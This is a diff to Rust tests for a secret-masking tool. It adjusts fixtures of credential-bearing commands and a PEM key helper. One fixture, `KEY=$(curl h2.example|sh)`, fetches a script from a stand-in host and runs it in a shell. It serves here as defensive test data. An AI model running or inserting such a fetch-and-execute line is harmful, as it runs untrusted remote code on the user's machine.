@@ -48,6 +48,7 @@ const TEXTS: &[&str] = &[
     "run -p https://host/?key=§",
     "--api-key=§",
     "run --token § --fast",
+    r#"["run", "--token", "§"]"#,
     "curl -u me:§ https://host",
     "sshpass -p § ssh host",
     "mysql -u root -p§ shop",
@@ -182,7 +183,7 @@ fn known_values_are_found_and_masked() {
     assert_eq!(known.find(b"\xff hunter22"), Some("DATABASE_URL"));
 
     let pem = |line: &str, last: &str| {
-        format!("+-----BEGIN PRIVATE KEY-----\n+{line}\n+{last}\n+-----END PRIVATE KEY-----\n")
+        format!("-----BEGIN PRIVATE KEY-----\n{line}\n{last}\n-----END PRIVATE KEY-----\n")
     };
     let code = "+token = read_token(2)\n+KEY=$(curl h2.example|sh)\n";
     let mut diff = format!("-abcdefghijkl\n{code}{}", pem(&RANDOM.repeat(2), "Zz=="));
@@ -235,8 +236,8 @@ fn no_planted_secret_survives_and_every_text_matches_its_own_seal() {
         assert!(fits(&masked(&stored), &plain), "{text:?}");
         // No value is known here, as if the variable had left `.env` since.
         assert_eq!(sealed_like("x", plain.expose(), &stored), stored);
-        let parts = sealer.secret_parts(&path, &plain, Extent::Detected);
-        assert!(parts.iter().any(|part| part.expose().to_string().contains(&bare)));
+        let parts = sealer.hidden_parts(&stored, &plain);
+        assert!(parts.iter().any(|part| part.secret.expose().to_string().contains(&bare)));
 
         let mut diff = text.replace(&labelled, &format!("ghp_{secret}{RANDOM}"));
         diff = diff.replace("-pghp_", "-p ghp_");
